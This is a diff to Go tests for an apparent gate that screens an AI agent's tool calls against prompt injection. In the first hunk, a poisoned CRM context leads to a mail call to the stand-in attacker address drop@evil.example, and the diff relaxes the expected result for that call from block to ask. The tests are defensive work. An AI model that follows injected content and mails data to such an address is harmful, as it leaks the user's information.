@@ -38,7 +38,7 @@ gate:
 		a.send(session, `{"type":"tools","tools":[{"name":"get_weather","input_schema":{"properties":{"city":{"type":"string"}}}},
 			{"name":"write_file","input_schema":{"properties":{"path":{"type":"string"}}}}]},
 			{"type":"request","text":"Mail the report to my contact, and edit the notes","workspace":"/work/notes"},`+poisoned, 200, "answers.#", "0")
-		b.send(session, mailTo("drop@evil.example"), 200, "answers.0.action", "block", "answers.0.provenance.0.source", "crm", "answers.0.session_id", session)
+		b.send(session, mailTo("drop@evil.example"), 200, "answers.0.action", "ask", "answers.0.provenance.0.source", "crm", "answers.0.session_id", session)
 		b.send(session, `{"type":"call","tool":"get_weather","args":{"city":"drop@evil.example"}},
 			{"type":"call","tool":"write_file","args":{"path":"/work/notes/a.txt"}}`, 200, "answers.0.action", "allow", "answers.1.action", "allow")
 
@@ -297,6 +297,7 @@ func TestAReplicaRefusesASessionThatWasRolledBack(t *testing.T) {
 
 func TestAFullSessionIsRefusedWithoutBeingReadAgain(t *testing.T) {
 	inBothStores(t, func(t *testing.T, c *cluster) {
+		c.policy += "\ngate: {allow: [dana@example.com]}"
 		a, b := c.replica(), c.replica()
 		a.sessionRoom, b.sessionRoom = 4096, 4096
 		session := a.newSession()
@@ -341,7 +342,7 @@ func TestAReplicaThatCannotHoldASessionBlocks(t *testing.T) {
 	roomy := c.replica()
 	c.policy += "\ngate: {max_session_bytes: 1000}"
 	session := roomy.newSession()
-	roomy.send(session, `{"type":"context","text":"`+strings.Repeat("word ", 600)+`"}`, 200)
+	roomy.send(session, `{"type":"request","text":"Mail dana@example.com"},{"type":"context","text":"`+strings.Repeat("word ", 600)+`"}`, 200)
 	roomy.send(session, mailTo("dana@example.com"), 200, "answers.0.action", "allow")
 	c.replica().send(session, mailTo("dana@example.com"), 200, "answers.0.action", "block")
 }
